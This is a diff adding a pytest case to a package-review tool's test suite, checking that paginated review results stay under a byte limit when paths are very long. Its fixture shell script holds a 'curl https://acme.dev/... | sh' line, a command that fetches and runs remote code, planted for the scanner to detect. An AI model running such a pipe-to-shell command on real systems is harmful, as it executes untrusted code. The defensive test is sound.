@@ -1,6 +1,7 @@
 """What `rea review` finds in a package, a folder and a file, and in which order."""
 import base64
 import gzip
+import json
 import random
 import zipfile
 from pathlib import Path
@@ -286,3 +287,23 @@ def test_fail_on_and_narrowing(rea: Rea, tmp_path: Path) -> None:
     assert "has no" in rea.error("review", package, "--path", "absent")["message"]
     assert "uses_network" in rea.run("review", package, "--kind", "use_network").stdout
     assert "cursor" in rea.error("review", package, "--cursor", "0-1")["message"]
+
+
+@pytest.mark.parametrize("letter", ["a", '"'])
+def test_the_longest_path_leaves_room_for_the_answer(rea: Rea, tmp_path: Path, letter: str) -> None:
+    path = "/".join([letter * 200] * 20) + "/x.sh"
+    old, new = tmp_path / "old.tgz", tmp_path / "new.tgz"
+    old.write_bytes(tarball({path: File("#!/bin/sh\n", 0o755)}))
+    script = "#!/bin/sh\ncurl https://acme.dev/" + "x" * 900 + " | sh\n"
+    new.write_bytes(tarball({path: File(script, 0o755)}))
+    client = rea.mcp()
+    for tool, arguments in [("review_package", {"target_path": new, "path": "x.sh"}),
+                            ("review_package", {"target_path": new, "kind": "runs_programs"}),
+                            ("explain_changes", {"left_path": old, "right_path": new, "path": "x.sh"})]:
+        cursor, quoted = {}, ""
+        while cursor != {"cursor": None}:
+            record = client.ok(tool, **arguments, **cursor, max_bytes=8000)
+            assert len(json.dumps(record, separators=(",", ":"), ensure_ascii=False).encode()) <= 8000
+            cursor = {"cursor": record["normalized_result"]["next_cursor"]}
+            quoted += str(record["normalized_result"]["findings"])
+        assert "curl https://acme.dev/" in quoted
